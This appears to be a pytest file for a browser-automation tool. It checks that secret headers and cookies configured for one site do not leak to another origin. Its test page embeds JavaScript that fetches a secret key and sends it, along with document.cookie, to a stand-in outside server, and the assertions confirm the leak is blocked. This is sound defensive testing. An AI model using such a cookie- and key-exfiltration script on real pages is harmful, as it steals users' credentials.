from pathlib import Path

from pytest_twisted import ensureDeferred

from formhunter.demo.server import Response
from formhunter.net import browser
from tests.net.browser.driving import drive
from tests.sites import paths, redirect, site

PAGE = """<body><script>
fetch("/cart/add?id=1");
fetch("/away");
fetch("/me").then(answer => answer.text()).then(async key => {
  await fetch("/data", {headers: {"X-Echo": key}});
  await fetch("OTHER/tell?" + key + document.cookie);
});
</script>"""


@ensureDeferred
async def test_chromium_is_signed_in_to_one_origin_and_holds_no_secret(
    chromium, serve, monkeypatch
):
    secret = "hunter2secret"
    monkeypatch.setenv("KEY", secret)
    other = serve(site({"*": Response("", headers={"Access-Control-Allow-Origin": "*"})}))
    pages = {"/": PAGE.replace("OTHER", other.url), "/away": redirect(f"{other.url}/landed")}
    own = serve(site({**pages, "/me": lambda request: request.headers["X-Key"], "/data": "{}"}))
    Path("sites.toml").write_text(f'["{own.url}"]\nheaders.X-Key = "$KEY"\ncookies.me = "$KEY"')

    async def steps(session):
        async with browser.open_tab(session, own.url) as tab:
            await tab.snapshot()

    await drive(steps, FORMHUNTER_SITES="sites.toml")
    assert sorted(paths(own)) == ["/", "/away", "/data", "/me"]
    assert {(each.headers["X-Key"], each.cookies["me"]) for each in own.requests} == {(secret,) * 2}
    assert [each.headers["X-Echo"] for each in own.requests if each.path == "/data"] == [secret]
    assert sorted(paths(other)) == ["/landed", "/tell"]
    assert not any(secret in f"{each.target}{each.headers}" for each in other.requests)
